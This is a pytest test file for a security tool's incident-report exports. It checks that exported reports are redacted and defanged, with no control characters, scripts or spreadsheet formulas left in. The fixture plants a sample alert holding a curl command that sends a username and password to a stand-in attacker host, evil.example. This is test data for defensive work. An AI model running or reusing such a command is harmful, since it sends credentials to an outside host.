import base64
import csv
import hashlib
import io
import json
import re
from datetime import datetime
from html import unescape
from xml.etree import ElementTree

import networkx as nx
import pytest
import stix2
from markdown_it import MarkdownIt

from backtrail_api.exports.formats import FORMATS
from backtrail_graph.model.text import escape_controls
from tests.api.support import HOSTILE, Intrusion, serving

DROPPED = f"/tmp/{HOSTILE}"


@pytest.fixture(scope="module")
def api(tmp_path_factory):
    scene = Intrusion(DROPPED)
    with serving(tmp_path_factory.mktemp("exports")) as api:
        scene.into(api.store)
        alert = api.alert(scene.alert | {"output": "command=sh -c curl -u ann:s3cr3t-pw http://evil.example/x"})
        api.ok("POST", "cases", {"title": HOSTILE, "alerts": [alert["id"]]})
        api.ok("PATCH", "cases/1", {"version": 1, "summary": f"It used s3cr3t-pw.\n# {HOSTILE}\n---\n1. one"})
        api.ok("POST", "cases/1/notes", {"text": HOSTILE, "at": "2026-01-21T10:00:00Z", "host": "@vpn"})
        marks = {scene.id(node): "malicious" for node in (scene.dropped, scene.upload)}
        for direction in ("backward", "forward"):
            query = {"select": f"alert:{alert['id']}", "direction": direction}
            api.ok("POST", "cases/1/evidence", {"query": query, "marks": marks})
        api.ok("POST", "cases", {"title": "Empty"})
        yield api


def export(api, format, case=1, **query):
    response = api.get(f"cases/{case}/export", params={"format": format, **query})
    assert response.headers["content-disposition"].startswith("attachment"), response.text
    return response.text


def as_html(api, format):
    return (
        MarkdownIt("commonmark").enable("table").render(export(api, format))
        if format != "html"
        else export(api, format)
    )


@pytest.mark.parametrize("format", FORMATS)
def test_no_export_holds_a_secret_a_redacted_word_or_a_control_character(api, format):
    text = export(api, format, redact="WEB1")
    text += "".join(base64.b64decode(figure).decode() for figure in re.findall(r"base64,([^)]+)", text))
    assert not re.search(
        r"s3cr3t|web1|\x1b|\u202e|(?<!\\)\\u(001b|202e)"
        if format in ("stix", "timesketch", "navigator")
        else "s3cr3t|web1|\x1b|\u202e",
        text,
    )
    assert api.get("cases/2/export", params={"format": format}).is_success


@pytest.mark.parametrize("word", ["198.51.100.23", "a", "e", "1", "/"])
def test_any_word_can_be_redacted(api, word):
    assert "[masked]" in export(api, "html", redact=word)
    assert all(
        "[masked]" not in it.get("pattern", "") for it in json.loads(export(api, "stix", redact=word))["objects"]
    )


def test_the_navigator_layer_keeps_to_version_4_5_of_its_format(api):
    layer = json.loads(export(api, "navigator"))
    assert layer.keys() <= {"name", "versions", "domain", "description", "gradient", "techniques"}
    assert (type(layer["name"]), layer["domain"], layer["versions"]["layer"]) == (str, "enterprise-attack", "4.5")
    assert tuple(map(int, layer["versions"]["navigator"].split("."))) >= (4, 9, 0)
    gradient, cells = layer["gradient"], {cell["techniqueID"]: cell for cell in layer["techniques"]}
    assert len(gradient["colors"]) >= 2
    assert gradient["minValue"] < cells["T1059.004"]["score"] <= gradient["maxValue"]
    assert len(cells) == len(layer["techniques"])
    for technique, cell in cells.items():
        assert re.fullmatch(r"T\d{4}(\.\d{3})?", technique)
        assert cell.keys() <= {"techniqueID", "score", "comment", "showSubtechniques"}
        # The Navigator hides a sub-technique unless its parent says otherwise, which only a parent may.
        assert cell.get("showSubtechniques", False) == any(other.startswith(f"{technique}.") for other in cells)


def test_masking_can_be_turned_off_and_the_report_says_so(api):
    report = export(api, "html", mask=False)
    assert ("s3cr3t-pw" in report, "NOT masked" in report) == (True, True)


@pytest.mark.parametrize("format", ["html", "markdown"])
def test_a_report_is_complete_inert_and_defanged(api, format):
    page = as_html(api, format)
    headings = [unescape(heading) for heading in re.findall(r"<h[12]>(.*?)</h[12]>", page)]
    assert headings[0] == escape_controls(HOSTILE)
    assert headings[1:] == [
        *("What happened", "How they got in", "What was taken or changed", "What to do", "What is unknown"),
        *("How one thing led to another", "Key steps", "To clean up", "Indicators", "ATT&CK techniques"),
        *("Limits of the evidence", "Alerts", "Sources"),
    ]
    cells = {unescape(cell) for cell in re.findall(r"<td[^>]*>(.*?)</td>", page)}
    assert {escape_controls(DROPPED), "198[.]51[.]100[.]23", "evil[.]example", "203[.]0[.]113[.]66"} <= cells
    assert hashlib.sha256(api.get("cases/1/evidence/1/file").content).hexdigest() in cells
    assert "hxxp://evil[.]example/x" in page
    assert not re.search(r"<(script|a|link|hr|ol|img src=x)\b|evil\.example|198\.51", page)
    assert page.count("<svg" if format == "html" else "data:image/svg+xml") == 1


def test_svg_is_well_formed_and_names_the_nodes(api):
    root = ElementTree.fromstring(export(api, "svg"))
    assert escape_controls(DROPPED) in {title.text for title in root.iterfind(".//{*}title")}
    assert {"nginx", "dash", "curl"} <= {text.text for text in root.iterfind(".//{*}text")}


def test_csv_is_in_order_and_has_no_formula(api):
    rows = list(csv.DictReader(io.StringIO(export(api, "csv"))))
    assert (rows[0]["host"], rows[0]["message"]) == ("'@vpn", f"'{escape_controls(HOSTILE)}")
    assert [row["time"] for row in rows] == sorted(row["time"] for row in rows)
    assert not [cell for row in rows for cell in row.values() if cell.startswith(tuple("=+-@"))]


def test_graphml_loads_with_the_path_from_entry_to_file(api):
    graph = nx.parse_graphml(export(api, "graphml"))
    ids = {data["description"]: node for node, data in graph.nodes(data=True)}
    assert nx.has_path(graph, ids["203.0.113.66:40000"], ids[escape_controls(DROPPED)])
    assert graph.nodes[ids[escape_controls(DROPPED)]]["mark"] == "malicious"


def test_stix_passes_its_library_and_keeps_its_ids(api):
    objects = stix2.parse(export(api, "stix"), allow_custom=False).objects
    kinds = {one.pattern: one.indicator_types[0] for one in objects if one.type == "indicator"}
    assert kinds["[ipv4-addr:value = '198.51.100.23']"] == kinds["[domain-name:value = 'evil.example']"]
    assert kinds[f"[file:hashes.'SHA-256' = '{'ab' * 32}']"] == "malicious-activity"
    assert kinds["[ipv4-addr:value = '203.0.113.66']"] == "anomalous-activity"
    assert any(r"\\x{202e}" in pattern for pattern in kinds)
    assert stix2.parse(export(api, "stix")).objects == objects


def test_timesketch_lines_have_the_mandatory_fields(api):
    rows = [json.loads(line) for line in export(api, "timesketch").splitlines()]
    assert {"Backtrail alert", "Backtrail manual", "Backtrail write"} <= {row["timestamp_desc"] for row in rows}
    for row in rows:
        assert row["message"]
        assert round(datetime.fromisoformat(row["datetime"]).timestamp() * 1e6) == row["timestamp"]
